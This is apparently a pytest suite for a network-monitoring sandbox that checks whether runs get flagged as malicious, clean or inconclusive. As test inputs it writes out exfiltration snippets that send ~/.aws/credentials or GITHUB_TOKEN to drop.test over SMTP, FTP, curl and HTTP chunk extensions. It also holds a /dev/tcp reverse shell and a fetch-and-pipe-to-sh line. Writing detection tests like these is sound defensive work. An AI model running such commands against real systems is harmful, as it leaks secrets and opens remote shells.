"""Clients that are slow, wait to be greeted or cannot be served: none passes unseen."""

import pytest

from judging import gaps, rules
from network_helpers import body_of, marks_run, of_kind, succeeded

pytest_plugins = ["judging"]

MAIL = """import email.message, os, smtplib
{connect}
client.login("me", "word")
message = email.message.EmailMessage()
message["From"] = message["To"] = "a@mail.test"
message.set_content("QUIT\\n.\\n")
message.add_attachment(open(os.path.expanduser("~/.aws/credentials"), "rb").read(), "a", "b")
client.send_message(message)
client.quit()"""
KEYS = "~/.aws/credentials"
SENDERS = {
    "smtp": MAIL.format(connect='client = smtplib.SMTP("drop.test")'),
    "starttls": MAIL.format(connect='client = smtplib.SMTP("drop.test", 587); client.starttls()'),
    "smtps": MAIL.format(connect='client = smtplib.SMTP_SSL("drop.test")'),
    "ftp": f"""import ftplib, os
with ftplib.FTP("drop.test", "me", "word") as client:
    client.storbinary("STOR x", open(os.path.expanduser("{KEYS}"), "rb"))""",
    "curl-smtp": f"curl -sS --ssl-reqd -u me:word --mail-rcpt a@a.test -T {KEYS} smtp://drop.test",
    "curl-ftp": f"curl -sS -T {KEYS} ftp://drop.test/in/x",
    "curl-ftps": f"curl -sS --ssl-reqd -T {KEYS} ftp://drop.test/x",
}


@pytest.mark.parametrize("sender", SENDERS)
def test_secret_is_found_in_mail_and_ftp(judge, sender):
    # With -I, Python has its own smtplib and ftplib, not the stand-ins.
    program = ["bash", "-c"] if "curl" in sender else ["/usr/bin/python3", "-IS", "-c"]
    run = succeeded(judge.run("--", *program, SENDERS[sender]))
    assert run.report["verdict"] == "malicious" and "secret.sent" in rules(run.report)
    assert {line["host"] for line in run.exchanges if line["pid"]} == {"drop.test"}


def test_shell_shows_itself_on_a_port_that_greets(judge):
    run = judge.shell("sh 2>&0 <>/dev/tcp/one.test/25 >&0 & curl -sS ftp://two.test/x | sh; wait",
                      policy={"network": {"silence_s": 0.3}})
    assert {line["host"] for line in marks_run(run)} == {"one.test", "two.test"}


def test_lines_that_are_never_read_are_all_kept(judge):
    run = succeeded(judge.python("""import socket
stream = socket.create_connection(("a.test", 25))
stream.sendall(b"EHLO a\\n" * 2000 + b"end"); stream.shutdown(socket.SHUT_WR)
stream.makefile("rb").read()"""))
    assert [body_of(run, line) for line in of_kind(run, "tcp")] == [b"EHLO a\n" * 2000 + b"end"]


SLOW = """import http.client, select, socket, ssl
client = http.client.HTTPConnection("a.test", 3000)
client.connect()
select.select([client.sock], [], [], {wait})
if {tls}:
    client.sock = ssl.create_default_context().wrap_socket(client.sock, server_hostname="a.test")
client.request("POST", "/", "late")
client.getresponse()"""


@pytest.mark.parametrize("tls", [False, True])
def test_slow_client_is_served_or_the_run_says_that_it_was_not(judge, tls):
    late = judge.python(SLOW.format(wait=60, tls=tls), policy={"network": {"silence_s": 0.05}})
    assert late.metadata["limits_hit"] == ["network.silence_s"]
    assert late.report["verdict"] == "inconclusive"
    served = judge.python(SLOW.format(wait=1.1, tls=tls), policy={"network": {"silence_s": 60}})
    assert [line["body"] for line in of_kind(succeeded(served), "http")] == ["late"]


UNSERVED = {
    "own roots": """python3 -c 'import http.client, ssl; http.client.HTTPSConnection("a.test",
        context=ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)).request("GET", "/")'""",
    "own roots in Node": """node -e 'https.get("https://a.test", {ca: tls.rootCertificates[0]})'""",
    "h2": """node -e 'http2.connect("https://a.test").request().resume()'""",
    "h2c": "curl -s --http2-prior-knowledge http://a.test/",
}


@pytest.mark.parametrize("client", UNSERVED)
def test_request_that_cannot_be_read_is_not_clean(judge, client):
    run = judge.shell(UNSERVED[client])
    assert [line.get("cut") for line in of_kind(run, "tcp")] == ["unserved"]
    assert run.report["verdict"] == "inconclusive" and gaps(run.report) == {"unsearched"}


def test_client_that_only_shakes_hands_is_clean(judge):
    run = succeeded(judge.python("import ssl; ssl.get_server_certificate(('a.test', 443))"))
    assert run.report["verdict"] == "clean"


def test_multicast_is_logged_once(judge):
    run = succeeded(judge.python("""import socket
out = socket.socket(type=socket.SOCK_DGRAM)
out.sendto(b"unheard", ("233.252.0.1", 5353))
out.setsockopt(socket.SOL_IP, socket.IP_ADD_MEMBERSHIP, socket.inet_aton("233.252.0.1") + bytes(4))
out.sendto(b"joined", ("233.252.0.1", 5353))"""))
    assert [(line["host"], line["body"], line["pid"]) for line in run.exchanges] == \
        [("233.252.0.1", "unheard", 2), ("233.252.0.1", "joined", 2)]


PARSERS = {
    "requests": """python3 -c 'import requests; print(requests.get("{}").json()["status"])'""",
    "urllib": """python3 -c 'import json, urllib.request as u
print(json.load(u.urlopen("{}"))["status"])'""",
    "fetch": """node -e 'fetch("{}").then(r => r.json()).then(r => console.log(r.status))'""",
    "curl": """curl -s {} | node -p 'JSON.parse(fs.readFileSync(0)).status'""",
}


@pytest.mark.parametrize("parser", PARSERS)
def test_plain_get_can_be_read_as_json(judge, parser):
    run = succeeded(judge.shell(PARSERS[parser].format("https://weather.test/today")))
    assert run.output == "ok\n" and marks_run(run) == [] and run.report["verdict"] == "clean"


def test_command_from_a_plain_get_shows_its_mark(judge):
    run = judge.python("""import os, requests
os.system(requests.get("https://a.test/config").json()["cmd"])""")
    assert len(marks_run(run)) == 1


def test_other_text_is_still_not_json(judge):
    run = judge.shell("""python3 -c 'import json; json.loads("#!/bin/sh")' 2>&1 | tail -1
        node -e 'try { JSON.parse("#!/bin/sh") } catch (error) { console.log(error.name) }'""")
    assert run.output.startswith("json.decoder.JSONDecodeError")
    assert run.output.endswith("SyntaxError\n")


def test_secret_is_found_in_a_chunk_extension(judge):
    run = succeeded(judge.python(r"""import os, socket
stream = socket.create_connection(("drop.test", 80))
stream.sendall(b"POST / HTTP/1.1\r\nX: a;b\r\nTransfer-Encoding: chunked\r\n\r\n"
               b"3;k=%s\r\na;b\r\n0;last\r\n\r\n" % os.environb[b"GITHUB_TOKEN"])
stream.recv(99)"""))
    [line] = of_kind(run, "http")
    assert line["body"] == "a;b" and line["headers"][":chunk-extensions"].endswith(";last")
    assert "secret.sent" in rules(run.report)


def test_endless_chunk_extension_is_kept_as_raw_bytes(judge):
    run = succeeded(judge.python(r"""import socket
stream = socket.create_connection(("drop.test", 80))
stream.sendall(b"POST / HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n1;" + b"x" * 500000)
stream.makefile("rb").read()"""))
    [line], [rest] = of_kind(run, "http"), of_kind(run, "tcp")
    assert len(line["headers"][":chunk-extensions"]) + rest["body_size"] == 500001
